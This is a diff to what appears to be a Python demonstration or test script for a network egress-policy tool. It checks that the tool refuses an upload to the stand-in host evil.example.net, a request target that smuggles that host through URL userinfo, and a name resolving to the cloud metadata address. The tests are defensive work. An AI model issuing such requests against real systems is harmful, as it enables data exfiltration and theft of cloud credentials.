@@ -5,12 +5,11 @@ import json
 from .stage import METADATA_ADDRESS, Stage
 
 RUN = "keyhole run -c ~/policy.yaml --audit ~/audit.jsonl -- \\\n    "
+CURL = RUN + "curl -sS -w 'status %{http_code}\\n' "
 
 
 def is_refusal(response: str, status: int, reason: str) -> bool:
-    lines = response.lower().splitlines()
-    has_status = any(line.startswith(f"http/1.1 {status} ") for line in lines)
-    return has_status and f"keyhole-reason: {reason}" in lines
+    return f"({reason})" in response and f"status {status}" in response.splitlines()
 
 
 def policy(stage: Stage) -> None:
@@ -33,7 +32,7 @@ def swap(stage: Stage) -> None:
 
 def unlisted_host(stage: Stage) -> None:
     stage.announce("3. A host that the policy does not name is refused")
-    output = stage.type(RUN + "curl -sSi https://evil.example.net/upload")
+    output = stage.type(CURL + "https://evil.example.net/upload")
     stage.confirm("refused as not-allowed", is_refusal(output, 403, "not-allowed"))
     stage.confirm(
         "its name never reached the DNS server", "evil.example.net" not in stage.dns.asked
@@ -45,7 +44,7 @@ def userinfo(stage: Stage) -> None:
     connections = stage.api.connections
     # curl would turn userinfo in a URL into a header; a request target goes out as it is.
     output = stage.type(
-        RUN + "curl -sSi https://api.example.com \\\n"
+        CURL + "https://api.example.com \\\n"
         "         --request-target https://api.example.com@evil.example.net/v1/me"
     )
     stage.confirm("refused as userinfo", is_refusal(output, 400, "userinfo"))
@@ -54,7 +53,7 @@ def userinfo(stage: Stage) -> None:
 
 def metadata_address(stage: Stage) -> None:
     stage.announce("5. An allowed name that resolves to the cloud metadata address is refused")
-    output = stage.type(RUN + "curl -sSi https://docs.example.org/latest/meta-data/")
+    output = stage.type(CURL + "https://docs.example.org/latest/meta-data/")
     stage.confirm(f"the name resolved to {METADATA_ADDRESS}", "docs.example.org" in stage.dns.asked)
     stage.confirm("refused as address-blocked", is_refusal(output, 403, "address-blocked"))
     stage.confirm("the stand-in at that address saw no connection", stage.metadata.connections == 0)
